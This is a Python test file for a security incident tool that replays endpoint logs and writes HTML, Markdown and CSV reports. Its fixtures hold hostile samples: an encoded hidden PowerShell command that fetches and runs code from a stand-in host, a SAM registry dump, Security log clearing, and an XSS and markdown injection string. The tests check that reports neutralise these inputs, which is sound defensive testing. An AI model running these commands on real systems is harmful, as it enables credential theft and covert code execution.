"""Incidents through the installed commands: lists, CSV, the page and Markdown."""

import base64
import csv
import io
import os
import pty
import re
import subprocess

import markdown
import pytest

from tests.support.running import BIN, command, json_lines
from tests.support.stories import BEGAN, Story

HOSTILE = "<img src=x onerror=alert(1)>`|` @here [a](http://evil.example)\n```\n# b\x1b[2J"
SYSTEM = "C:\\Windows\\System32\\"


@pytest.fixture
def logs(tmp_path):
    attack = Story("finance")
    script = base64.b64encode("iex (iwr http://files.example/a)\n$x = '</pre>```'".encode("utf-16-le")).decode()
    shell = attack.start(SYSTEM + "WindowsPowerShell\\v1.0\\powershell.exe", f"-nop -w hidden -enc {script}")
    attack.start(SYSTEM + "reg.exe", f"save HKLM\\SAM C:\\out\\sam.hiv {HOSTILE}", shell, user=HOSTILE)
    other = Story("=" + HOSTILE, began=BEGAN + 86400).run("wevtutil cl Security")
    (tmp_path / "logs").mkdir()
    (tmp_path / "logs/a.jsonl").write_bytes(attack.lines() + other.lines())
    return tmp_path / "logs"


@pytest.fixture
def state(logs, tmp_path):
    command("replay", logs, "--state", tmp_path / "state")
    return "--state", tmp_path / "state"


def test_a_replay_writes_one_page_that_fetches_nothing_runs_nothing_and_prints(logs, tmp_path, page):
    (logs / "broken.json").write_text("{]")
    command("replay", logs, "--report", tmp_path / "case.html", expect=1, env=os.environ | {"HOME": str(tmp_path)})
    assert sorted(path.name for path in tmp_path.iterdir()) == ["case.html", "logs"]
    requests = []
    page.on("request", lambda request: requests.append(request.url))
    page.goto((tmp_path / "case.html").as_uri())
    assert (len(requests), page.locator("script, img, link").count()) == (1, 0)
    summary = page.locator(".sheet").first.inner_text()
    for text in ("2 incidents on 2 hosts: 1 critical, 1 high", "Change the passwords", "broken.json"):
        assert text in summary
    worst = page.locator(".story").first
    assert worst.locator("svg .name").all_text_contents() == ["explorer.exe", "powershell.exe", "reg.exe"]
    for text in (
        "T1003.002",
        "OS Credential Dumping",
        "$x = '</pre>```'",
        "files.example",
        "a.jsonl, line 2",
        "onerror",
    ):
        assert text in worst.inner_text()
    page.emulate_media(media="print")
    page.set_viewport_size({"width": 690, "height": 1000})
    is_cut = "one => one.scrollHeight > one.clientHeight + 1 || one.scrollWidth > one.clientWidth + 1"
    assert not any(one.evaluate(is_cut) for one in page.locator(".command, .picture, main").all())
    assert len(re.findall(rb"/Type\s*/Page\b", page.pdf())) >= 3


def test_markdown_holds_no_markup_mention_or_link_from_telemetry(state, tmp_path):
    worst = json_lines(command("incidents", "--json", *state).stdout)[0]
    command("incidents", "show", worst["id"][:8], "--report", tmp_path / "one.md", *state)
    command("incidents", "--report", tmp_path / "all.md", *state)
    assert (tmp_path / "one.md").read_text() == command("incidents", "show", worst["id"], "--markdown", *state).stdout
    for name in ("one.md", "all.md"):
        drawn = markdown.markdown((tmp_path / name).read_text(), extensions=["fenced_code", "tables"])
        outside_code = re.sub(r"<code.*?</code>", "", drawn, flags=re.DOTALL)
        assert "onerror" in drawn and "iex (iwr http://files.example/a)" in drawn
        assert not re.search(r"onerror|@here|evil|files\.example|\x1b", outside_code)


def test_lists_are_filtered_and_written_as_csv(state):
    def hosts(name, *options):
        rows = csv.DictReader(io.StringIO(command(name, "--csv", *options, *state).stdout))
        return [row["host"][:3] for row in rows]

    assert (hosts("incidents"), hosts("alerts")) == (["fin", "'=<"], ["fin", "fin", "'=<"])
    for options in (("--severity", "critical"), ("--technique", "T1003"), ("--search", "SAM.hiv")):
        assert hosts("incidents", *options) == hosts("alerts", *options) == ["fin"]
    # An id that ATT&CK has withdrawn still finds its successor.
    for options in (("--since", "2024-06-11"), ("--host", "=*"), ("--technique", "T1070.001")):
        assert hosts("incidents", *options) == hosts("alerts", *options) == ["'=<"]
    assert "a severity is one of" in command("incidents", "--severity", "dire", *state, expect=2).stderr


def test_an_incident_is_shown_closed_and_opened_again(state):
    def statuses():
        return [one["status"] for one in json_lines(command("incidents", "--all", "--json", *state).stdout)]

    worst, other = json_lines(command("incidents", "--json", *state).stdout)
    shown = command("incidents", "show", worst["findings"][1][:8], *state).stdout
    assert all(part in shown for part in ("Process tree", "Timeline", "Decoded", "Observables", "\\u001b"))
    assert "The incident is resolved" in command("incidents", "close", worst["id"], "malicious", *state).stderr
    command("queue", "label", other["id"], "benign", *state)
    assert (statuses(), command("incidents", *state).stdout) == (["resolved", "dismissed"], "")
    command("incidents", "reopen", worst["id"], *state)
    command("queue", "undo", other["id"], *state)
    assert statuses() == ["confirmed", "new"]
    told = json_lines((state[1] / "incidents.jsonl").read_text())
    assert [one["status"] for one in told if one["id"] == worst["id"]][-2:] == ["resolved", "confirmed"]
    assert "no incident is named" in command("incidents", "show", "ffffffff", *state, expect=1).stderr


@pytest.mark.parametrize("name", ["case.jsonl", "absent/case.html"])
def test_a_wrong_name_for_the_report_is_refused_before_the_work(logs, name):
    assert "events from" not in command("replay", logs, "--report", logs / name, expect=2).stderr


def test_on_a_terminal_a_replay_ends_with_the_incidents_and_one_line_on_rejections(logs):
    for number in range(30):
        (logs / f"broken{number}.json").write_text('{"kind": "none"}\n')
    ours, theirs = pty.openpty()
    process = subprocess.Popen(
        [BIN / "vedette", "replay", logs], stdout=theirs, stderr=theirs, env=os.environ | {"COLUMNS": "200"}
    )
    os.close(theirs)
    shown = b""
    with pytest.raises(OSError):
        while True:
            shown += os.read(ours, 65536)
    assert process.wait() == 1
    text = shown.decode()
    assert re.search(
        r"Findings.*Incidents, the worst first.*critical.*high.*3 findings in 2 incidents", text, re.DOTALL
    )
    assert text.count("broken") == 1 and "30 files could not be read" in text.splitlines()[-1]


def test_the_demo_shows_an_incident_writes_its_report_and_keeps_to_its_own_state(tmp_path, state):
    done = command("demo", "--state", "kept", cwd=tmp_path)
    assert "Incidents, the worst first" in done.stdout and "The state is in kept" in done.stderr
    assert "behaved like ransomware" in (tmp_path / "vedette-demo.html").read_text()
    (incident,) = json_lines(command("incidents", "--json", "--state", tmp_path / "kept").stdout)
    assert (incident["severity"], len(incident["findings"])) == ("critical", 4)
    assert "not the demo's" in command("demo", *state, cwd=tmp_path, expect=1).stderr


def test_the_demo_runs_in_a_folder_that_it_cannot_write_to():
    done = command("demo", cwd="/proc")
    assert "Incidents, the worst first" in done.stdout and "give --report FILE" in done.stderr
